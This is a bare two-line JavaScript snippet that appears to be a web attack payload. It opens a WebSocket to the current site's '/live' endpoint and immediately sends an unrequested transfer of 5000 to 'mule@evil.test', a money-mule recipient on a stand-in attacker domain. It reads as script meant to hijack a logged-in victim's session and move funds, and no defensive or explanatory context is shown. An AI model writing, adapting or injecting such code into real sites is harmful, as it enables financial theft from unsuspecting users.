const socket = new WebSocket(`ws://${location.host}/live`);
socket.onopen = () => socket.send(JSON.stringify({ to: 'mule@evil.test', amount: 5000 }));
